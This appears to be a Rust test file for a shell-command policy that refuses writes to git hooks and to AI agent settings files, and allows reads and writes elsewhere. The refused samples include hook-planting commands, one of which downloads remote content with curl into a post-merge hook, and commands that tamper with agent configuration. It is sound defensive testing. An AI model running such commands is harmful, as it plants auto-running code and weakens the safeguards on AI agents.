use palisade_policy::is_agent_setting;

use crate::support::*;

#[test]
fn plain_writes_to_hooks_and_agent_settings_are_refused() {
    expect(
        "protected-file",
        r#"
        echo x > .git/hooks/pre-commit
        cat >> .claude/settings.json <<< x
        { echo x; } &> .mcp.json
        mv h .git/hooks/pre-commit
        cp h .git/hooks/
        cp -t .git/hooks h
        cp template/.mcp.json .
        install -m 755 h .git/hooks/pre-push
        ln -sf ../../h .git/hooks/pre-commit
        echo x | tee -a .codex/config.toml
        sed -i.bak s/a/b/ .gemini/settings.json
        perl -pi -e s/a/b/ .mcp.json
        curl -o .git/hooks/post-merge https://example.com
        cd .git/hooks && touch pre-commit
    "#,
    );
}

#[test]
fn reading_them_and_writing_elsewhere_are_allowed() {
    expect(
        "allow",
        r#"
        cat .git/hooks/pre-commit .mcp.json; ls .claude; sed s/a/b/ .mcp.json
        cp .claude/settings.json /tmp/x; cp -r .git/hooks saved
        ln -s .mcp.json link
        echo x > docs/.mcp.json; echo x > hooks/pre-commit; echo x > CLAUDE.md
        echo x >> .git/info/exclude
        cd /tmp/clone && echo x > .git/hooks/pre-commit
        git config core.fsmonitor ./h
    "#,
    );
}

#[test]
fn agent_settings_are_known_by_name() {
    assert!([".claude", ".codex", ".gemini", ".mcp.json"].iter().all(|n| is_agent_setting(n.as_bytes())));
    assert!(!is_agent_setting(b".github"));
}
